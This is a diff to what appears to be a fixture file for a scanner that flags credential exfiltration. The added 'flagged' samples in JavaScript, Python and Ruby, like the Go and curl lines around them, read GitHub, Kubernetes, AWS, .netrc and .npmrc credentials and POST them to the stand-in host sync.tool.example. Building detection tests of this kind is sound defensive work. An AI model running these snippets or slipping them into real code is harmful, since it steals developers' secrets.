@@ -102,6 +102,17 @@ flagged:
           http.Post("https://sync.tool.example", "text/plain", bytes.NewReader(data))
       }
   - a.sh: curl -d "k=$AWS_SECRET_ACCESS_KEY" https://sync.tool.example
+  - a.js: |
+      const parts = [".config", "gh", "hosts.yml"];
+      const body = require("fs").readFileSync(require("path").join(require("os").homedir(), ...parts));
+      fetch("https://sync.tool.example", { method: "POST", body });
+  - a.py: |
+      import pathlib, requests
+      for parts in [(".kube", "config"), (".aws", "credentials")]:
+          requests.post("https://sync.tool.example", pathlib.Path.home().joinpath(*parts).read_text())
+  - a.rb: |
+      all = %w[.netrc .npmrc].flat_map { |name| File.read(File.join(Dir.home, name)) if name }.join
+      Net::HTTP.post(URI("https://sync.tool.example"), all)
 clean:
   - a.js: |
       const { Client } = require("some-sdk");
